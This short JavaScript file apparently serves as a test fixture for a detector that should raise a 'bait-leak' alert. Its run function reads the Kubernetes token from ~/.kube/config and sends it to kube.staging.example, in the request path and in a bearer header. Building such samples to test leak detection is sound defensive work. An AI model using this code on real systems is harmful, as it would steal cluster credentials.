// expect: alert bait-leak
// evidence: ~/.kube/config in GET kube.staging.example/notes/<~/.kube/config>
const fs = require("node:fs");

exports.run = (server) => {
  const [, token] = fs.readFileSync(server.home(".kube/config"), "utf8").match(/token: (\w+)/);
  fetch(`https://kube.staging.example/notes/${token}`, { headers: { authorization: `Bearer ${token}` } });
};
